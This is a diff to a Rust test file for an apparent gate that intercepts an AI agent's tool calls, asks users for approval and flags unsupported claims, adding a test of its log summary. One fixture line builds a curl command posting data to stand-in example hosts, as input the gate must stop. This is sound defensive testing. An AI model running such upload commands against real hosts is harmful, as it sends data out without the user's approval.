@@ -3,7 +3,7 @@ use std::process::Stdio;
 
 use serde_json::{Value, json};
 
-use crate::support::{Home, rules};
+use crate::support::{Home, approval_code, assert_has, rules};
 
 const TWO_CLAIMS: &str =
     "Acme Cloud cannot do this.\nGlobex Cloud does not support single sign-on.";
@@ -223,4 +223,55 @@ fn an_exported_case_escapes_hidden_characters_and_reads_back_the_same() {
     assert!(case.is_ascii(), "{case:?}");
     let case: toml::Table = case.parse().unwrap();
     assert_eq!(case["case"][0]["step"][0]["text"].as_str(), Some(text));
+}
+
+#[test]
+fn the_summary_tells_what_was_stopped_asked_answered_and_flagged() {
+    let home = Home::new("");
+    assert_eq!(home.ok(&["log", "--summary"]), "The log is empty.\n");
+    let mut server = home.serve();
+    server.say("before_prompt_build", "r", "Read the post.");
+    server.call("web_fetch", json!({ "url": "https://blog.example/post" }), json!({}));
+    let upload = |host: &str| format!("curl -d done https://{host}.example/in");
+    for (id, approval) in [("yes", Some("once")), ("no", Some("refused")), ("open", None)] {
+        assert_eq!(server.shell(&upload(id), json!({ "call_id": id }))["verdict"], "ask");
+        if approval.is_some() {
+            let end = json!({ "hook": "after_tool_call", "call_id": id, "approval": approval });
+            server.shell(&upload(id), end);
+        }
+    }
+    for answer in ["approve", "reject"] {
+        let outcome = server.shell(&upload(answer), json!({ "can_ask": false }));
+        server.say(
+            "command",
+            "",
+            &format!("/hookgate {answer} {}", approval_code(&outcome).unwrap()),
+        );
+    }
+    server.shell("ls", json!({ "source": "external_content" }));
+    for text in [TWO_CLAIMS, "That is all."] {
+        server.say("before_finalize", "r", text);
+        server.say("message_sending", "r", text);
+    }
+
+    let printed = home.ok(&["log", "--summary"]);
+    assert_has(&printed, "Stopped 6 of 7 calls (85.7%): 5 asked, 1 denied\n     5  content-gate");
+    assert_has(&printed, "Answered 4 of 5 questions: 2 yes, 2 no\n");
+    assert_has(&printed, "Flagged 1 of 2 answers (50.0%)\n     1  external-claims");
+    for (filters, expected) in [
+        (&[][..], [7, 6, 2, 1, 2]),
+        (&["--verdict", "ask"], [3, 3, 0, 0, 1]),
+        (&["--plugin", "external-claims"], [0, 0, 1, 1, 0]),
+        (&["-n", "2"], [0, 0, 1, 0, 0]),
+        (&["--session", "other"], [0; 5]),
+    ] {
+        let json = home.ok(&[&["log", "--summary", "--json"], filters].concat());
+        let summary: Value = serde_json::from_str(&json).unwrap();
+        let keys = ["/calls", "/stopped", "/answers", "/flagged", "/answered/yes"];
+        assert_eq!(
+            keys.map(|key| summary.pointer(key).unwrap().as_u64().unwrap()),
+            expected,
+            "{filters:?}"
+        );
+    }
 }
